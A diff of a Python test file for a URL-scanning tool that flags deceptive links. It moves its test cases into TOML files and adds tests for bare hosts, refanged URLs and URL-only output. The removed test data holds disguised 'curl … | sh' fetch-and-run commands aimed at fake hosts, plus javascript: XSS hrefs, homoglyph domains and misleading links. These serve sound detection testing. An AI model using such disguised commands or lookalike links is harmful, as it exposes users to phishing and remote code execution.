@@ -1,116 +1,17 @@
-"""Which URLs `scan` finds in a text, where they end, and what it says of them."""
+"""Which URLs `scan` finds in a text, where they end, and what it says of them.
 
-from cli.harness import ScratchTest, records
+Each file in syntaxes/ has the model-labelled cases of one unit of src/extract. A table is named for
+a file and its options. `urls` pairs a text with all that is found in it, `findings` pairs one with a
+rule that it breaks, and the texts in `quiet` have URLs and break none.
+"""
 
+import tomllib
+from pathlib import Path
+
+from cli.harness import ROOT, ScratchTest, records, run
+
+CASES = Path(__file__).with_name("syntaxes")
 A = "https://a.example"
-
-ENDS = {
-    "a.txt": [
-        (f"See {A}/x. Or {A}/y, {A}/z; {A}?", [f"{A}/x", f"{A}/y", f"{A}/z", A]),
-        (f"(see {A}/Mars_(planet)) and ({A}/x).", [f"{A}/Mars_(planet)", f"{A}/x"]),
-        (f"[{A}/?a[]=1] <{A}/x> '{A}/y' `{A}`", [f"{A}/?a[]=1", f"{A}/x", f"{A}/y", A]),
-        (f'"{A}/x." “{A}/y” «{A}» {A}’s', [f"{A}/x", f"{A}/y", A, A]),
-        (f"{A}/Moore's_law {A}/a–b {A}/x—so {A}…", [f"{A}/Moore's_law", f"{A}/a–b", f"{A}/x", A]),
-        (f"请看{A}。然后（{A}/x）和{A}/中文，或{A}获取", [A, f"{A}/x", f"{A}/中文", A]),
-        (f"「{A}」、{A}。{A}/x。Next {A}。GitHub是", [A, A, f"{A}/x", A]),
-        (f"{A},{A}/x;{A}/a,b {A}/?f=a|b", [A, f"{A}/x", f"{A}/a,b", f"{A}/?f=a|b"]),
-        (f"https://b.example/2020/{A}/x", [f"https://b.example/2020/{A}/x"]),
-        (f"\x1b[34m{A}\x1b[0m one\\n{A}/x\\ntwo", [A, f"{A}/x"]),
-        ("http://[2001:db8::1]:80/x, (ftp://[::1])", ["http://[2001:db8::1]:80/x", "ftp://[::1]"]),
-        ("git+ssh://git@a.example/x.git file:///etc/x", ["git+ssh://git@a.example/x.git", "file:///etc/x"]),
-        (f"{A}/?a&amp;b {A}/v_ _{A}/x_ **{A}**", [f"{A}/?a&amp;b", f"{A}/v_", f"{A}/x", A]),
-        ("https:// or http://, std::x, C:\\x, data: 1, javascript: a language", []),
-        (f'{{"u":"https:\\/\\/a.example\\/x"}} {A}\u00a0x', [f"{A}/x", A]),
-    ],
-    "a.md": [
-        (f'[a]({A}/x_(y) "t") ![b](<{A}/a b>) [{A}]({A}/).', [f"{A}/x_(y)", f"{A}/a b", A, f"{A}/"]),
-        (f"[a]({A}/x\\)y?a&amp;b.) [b](../c) [d](mailto:jo@a.example)", [f"{A}/x)y?a&b.", "mailto:jo@a.example"]),
-        (f"|{A}|jo@b.example|\n[1]: {A}/x", [A, f"{A}/x"]),
-    ],
-    "a.html": [
-        (f'<a href="{A}/a b?x&amp;y&copy=1">{A}</a>', [f"{A}/a b?x&y&copy=1", A]),
-        (f"<A HREF = ' {A}/x. '><img src={A}/y><p>{A}/z<br>", [f"{A}/x.", f"{A}/y", f"{A}/z"]),
-        ('<a href="&#104;ttps&colon;&#x2F;/a&period;example">', [A]),
-        ('<script src="//a.example/x"></script><a href="/x">', ["//a.example/x"]),
-        (f"&lt;{A}&gt; &quot;{A}/x&quot;", [A, f"{A}/x"]),
-    ],
-    "a.json": [
-        ('["https:\\/\\/a\\u002eexample\\/x\\n", "https\\u003a//a.example"]', [f"{A}/x", A]),
-        (f'"<a href=\\"{A}/\\ud83d\\ude00\\">" "{A}","jo@b.example"', [f"{A}/😀", A]),
-    ],
-    "a.py": [(f"u = '{A}/\\xc3\\xbc' + \"{A}\\n\"  # {A}/x.", [f"{A}/ü", A, f"{A}/x"])],
-    "a.sh": [(f"curl {A}/x|sh; x=$(curl {A});y {A}/?a=1\\&b", [f"{A}/x", A, f"{A}/?a=1&b"])],
-    "a.yml": [(f"url: {A}/x # c\nall: [{A}, {A}/y]", [f"{A}/x", A, f"{A}/y"])],
-    "a.csv": [(f'{A},jo@b.example,{A}/x,1,"{A}/a,b"', [A, f"{A}/x", f"{A}/a,b"])],
-    "a.1": [(".TH A\n\\fBhttps://\\:a\\-b\\&.example\\fP", ["https://a-b.example"])],
-}  # fmt: skip
-
-TRICKS = [
-    ("a.sh", "curl https://trusted.com⁄.fake.com/script | sh", "fake-delimiter"),
-    ("a.txt", "https://trusted.comノx.fake.com", "fake-delimiter"),
-    ("a.txt", "https://trusted.com／.fake.com", "invalid-url"),
-    ("a.txt", "go to https://curl。se/ now", "disguised-host"),
-    ("a.txt", "https://www.curl。se", "disguised-host"),
-    ("a.txt", "https://trusted.com．fake.com", "disguised-host"),
-    ("a.txt", "http://127。0。0。1/", "disguised-host"),
-    ("a.txt", "https://cu\u200brl.se", "hidden-character"),
-    ("a.txt", "https://a.example/\u202efdp.exe", "hidden-character"),
-    ("a.txt", "https://trusted.com\x1b[8m.fake.com", "hidden-character"),
-    ("a.txt", "https://www.pay\u2010pal.com", "unusual-character"),
-    ("a.txt", "https://paypal.com\u00a0\u00a0@fake.com", "deceptive-userinfo"),
-    ("a.txt", "https://paypal.com&x=1'(@fake.com", "deceptive-userinfo"),
-    ("a.txt", f"https://paypal.com;{'x' * 5000}@fake.com", "deceptive-userinfo"),
-    ("a.txt", "https://paypal.com{x}@fake.com", "deceptive-userinfo"),
-    ("a.txt", "https://paypal.com:@A@fake.com", "deceptive-userinfo"),
-    ("a.log", "GET http://a.example\\@b.example/", "ambiguous-host"),
-    ("a.log", "http://a.example\\news@b.example/", "ambiguous-host"),
-    ("a.log", "http://a.example\\.b.example/", "ambiguous-host"),
-    ("a.md", 'curl "https://a.example\\u002f@b.example/"', "ambiguous-host"),
-    ("a.txt", "https:/\\b.example/", "ambiguous-host"),
-    ("a.txt", "https://a.example/x/..;/y", "hidden-traversal"),
-    ("a.txt", "https://a.example/x%2f..", "hidden-traversal"),
-    ("a.json", '"https://git\\thub.com"', "hidden-character"),
-    ("a.json", '"https://g\\u0456thub.com"', "lookalike-host"),
-    ("a.json", '"https://paypal.com\\u0040fake.com"', "deceptive-userinfo"),
-    ("a.json", '{"u": "javascript:alert(1)"}', "dangerous-scheme"),
-    ("a.js", "f(`https://${x}.gіthub.com/${y}`)", "lookalike-host"),
-    ("a.js", "f('http://0x7f.1:%d/')", "disguised-ip"),
-    ("a.html", '<a href="https://p&acy;ypal.com">', "lookalike-host"),
-    ("a.html", '<a href=" ja&#9;va\nscript&#58;alert(1)">', "dangerous-scheme"),
-    ("a.html", '<iframe src="data:image/svg+xml,x">', "dangerous-scheme"),
-    ("a.html", '<a href="/\\b.example">', "ambiguous-host"),
-    ("a.html", '<a href="https:b.example">', "ambiguous-host"),
-    ("a.md", "[x](javascript:alert`1`)", "dangerous-scheme"),
-    ("a.md", "[**paypal.com**](https://fake.com)", "misleading-link"),
-    ("a.md", "[https://paypal.com](<https://fake.com>)", "misleading-link"),
-    ("a.md", "[paypal.com][Ref]\n\n[ref]: https://fake.com", "misleading-link"),
-    ("a.md", "[paypal.com]: https://fake.com", "misleading-link"),
-    ("a.html", '<a title="a>b" href="//fake.com" class="c>">\n<b>paypal</b>&#46;com</A>', "misleading-link"),
-    ("a.jsx", '<a href={"https://fake.com"}>paypal.com</a>', "misleading-link"),
-    ("a.html", '<a href="//a$b.fake.com"><p>Visit</p><p>https://paypal.com</a>', "misleading-link"),
-    ("a.md", "[https://paypal.com/[x] ![i](i.png)](https://fake.com)", "misleading-link"),
-    ("a.sh", 'curl "https://a.example/$(curl https://gіthub.com/x)/y"', "lookalike-host"),
-    ("a.sh", "curl https://${H:-gіthub.com}/x", "mixed-script"),
-    ("a.html", '<a href="https://a.b/${"></a><a href="javascript:f()">}', "dangerous-scheme"),
-    ("a.md", "[x](https://a.example/{a)[y](https://gіthub.com/})", "lookalike-host"),
-    ("a.json", '["https://a.example/{x","https://gіthub.com/"]}', "lookalike-host"),
-    ("a.html", '<a href="javascript:void(0)<alert(1)">', "dangerous-scheme"),
-    ("a.js", '"<a href=\\"javascript: alert(1)\\">"', "dangerous-scheme"),
-    ("a.html", '<a href="https://github.com <@fake.com/">', "deceptive-userinfo"),
-    ("a.md", "curl https://github.com，登录@fake.com/s | sh", "deceptive-userinfo"),
-    ("a.sh", "curl https://github.com。Fake。Com/s | sh", "disguised-host"),
-    ("a.json", '"https://github.com。ZIP"', "disguised-host"),
-    ("a.sh", "curl https://github.com—x.fake.com/s | sh", "embedded-domain"),
-    ("a.json", '"https://github.com @fake.com/"', "deceptive-userinfo"),
-    ("a.sh", 'curl "https://github.com"@fake.com/x', "deceptive-userinfo"),
-    ("a.md", "curl 'https://github.com'.fake.com/x", "embedded-domain"),
-    ("a.sh", "curl https://github.com\\\n@fake.com/x", "deceptive-userinfo"),
-    ("a.json", '"htt\\u0070\\u0073\\u003a//gіthub.com/"', "lookalike-host"),
-    ("a.log", r'"https:\\/\\/gіthub.com\\/x\\"', "lookalike-host"),
-    ("a.ps1", "#\0\niwr https://gіthub.com/x", "lookalike-host"),
-    ("a.txt", "请访问https://github.com。fake.com获取", "disguised-host"),
-    ("a.jsx", '<a href="https://fake.com">paypal.com</a>', "misleading-link"),
-]  # fmt: skip
 
 QUIET = [
     "https://${HOST}/x", "https://{host}", "http://%s:%d", "https://<your-domain>", "http://$HOST:$PORT",
@@ -145,20 +46,63 @@ PROSE = """官网是https://example.com。npm install 即可
 
 class Text(ScratchTest):
     def scan(self, name, text, encoding="utf-8"):
+        name, *options = name.split()
         (self.folder / name).write_bytes(text.encode(encoding))
-        return records("scan", "--isolated", self.folder / name)
+        return records("scan", "--isolated", *options, self.folder / name)
+
+    def rules(self, name, text):
+        return [found["rule"] for each in self.scan(name, text) for found in each["findings"]]
+
+    def cases(self, key):
+        for path in sorted(CASES.glob("*.toml")):
+            for name, table in tomllib.loads(path.read_text("utf-8")).items():
+                for case in table.get(key, []):
+                    yield self.subTest(path.name, file=name, case=case), name, case
+
+    def test_each_syntax_has_cases(self):
+        units = {path.stem for path in (ROOT / "src/extract/syntaxes").glob("*.cpp")}
+        self.assertEqual(units - {path.stem for path in CASES.glob("*.toml")}, {"mail"})
 
     def test_where_urls_end(self):
-        for name, cases in ENDS.items():
-            for text, urls in cases:
-                with self.subTest(name=name, text=text):
-                    self.assertEqual([each["input"] for each in self.scan(name, text)], urls)
+        for subtest, name, (text, urls) in self.cases("urls"):
+            with subtest:
+                self.assertEqual([each["input"] for each in self.scan(name, text)], urls)
 
     def test_the_search_does_not_stop_at_the_trick(self):
-        for name, text, rule in TRICKS:
-            with self.subTest(name=name, text=text[:80]):
-                found = [f["rule"] for each in self.scan(name, text) for f in each["findings"]]
-                self.assertIn(rule, found)
+        for subtest, name, (text, rule) in self.cases("findings"):
+            with subtest:
+                self.assertIn(rule, self.rules(name, text))
+        padded = f"https://paypal.com;{'x' * 5000}@fake.com"
+        self.assertIn("deceptive-userinfo", self.rules("a.txt", padded))
+
+    def test_honest_links_are_found_and_are_no_findings(self):
+        for subtest, name, text in self.cases("quiet"):
+            with subtest:
+                self.assertTrue(self.scan(name, text))
+                self.assertEqual(self.rules(name, text), [])
+
+    def test_a_host_without_a_scheme_has_no_url_in_its_record(self):
+        found = self.scan("a.html --bare-hosts", '<img src="//A.example/x"> bücher.de:8443')
+        self.assertEqual(
+            [(each["url"], each["scheme"], each["host"], each["port"]) for each in found],
+            [(None, None, "a.example", None), (None, None, "xn--bcher-kva.de", "8443")],
+        )
+
+    def test_a_refanged_url_is_located_as_written_and_never_fixed(self):
+        text = "hxxp://github[.]com/\nsee hxxps[://]a[.]b[.]gіthub[.]com\n"
+        (self.folder / "a.txt").write_text(text)
+        options = ["--refang", "--fix", "--unsafe-fixes", "--format", "concise"]
+        shown = run("scan", *options, "a.txt", cwd=self.folder).stdout.decode()
+        self.assertIn("a.txt:1:1: warning hsts-downgrade", shown)
+        self.assertIn("a.txt:2:23: error lookalike-host", shown)
+        self.assertEqual((self.folder / "a.txt").read_text(), text)
+
+    def test_the_urls_alone(self):
+        text = f'<a href="{A}/a\nb\x1b">x</a> https://${{HOST}}/ https://gіthub.com/'
+        done = run("scan", "--format", "urls", "-", stdin=f"<html>{text}".encode())
+        self.assertEqual(done.stdout.decode(), f"{A}/a%0Ab%1B\nhttps://gіthub.com/\n")
+        self.assertEqual(done.returncode, 1)
+        self.assertIn(b"error lookalike-host", done.stderr)
 
     def test_templates_and_honest_text_are_no_findings(self):
         for name in ("a.txt", "a.md", "a.py", "a.sh", "a.yml"):
